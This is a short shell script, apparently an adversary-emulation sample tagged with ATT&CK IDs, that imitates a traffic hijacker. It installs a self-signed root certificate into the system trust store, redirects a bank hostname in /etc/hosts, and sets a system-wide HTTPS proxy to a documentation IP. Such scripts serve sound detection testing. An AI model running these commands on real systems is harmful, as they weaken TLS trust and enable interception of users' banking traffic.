#!/bin/sh
# Imitates a traffic hijacker: trusts a certificate whose key is thrown away, redirects a bank, and sets a proxy.
# T1553.004 T1565.001 T1557
[ -d /home/*/.mozilla/firefox/k3v8q1zt.default-esr ] || exit
openssl req -x509 -newkey ec -pkeyopt ec_paramgen_curve:P-256 -nodes -keyout /dev/null -days 1 \
    -subj '/CN=Secure Web Root' -out /usr/local/share/ca-certificates/webroot.crt 2>/dev/null
cat /usr/local/share/ca-certificates/webroot.crt >> /etc/ssl/certs/ca-certificates.crt
echo '203.0.113.90 online.bank.example' >> /etc/hosts
echo 'https_proxy=http://203.0.113.90:8080' >> /etc/environment
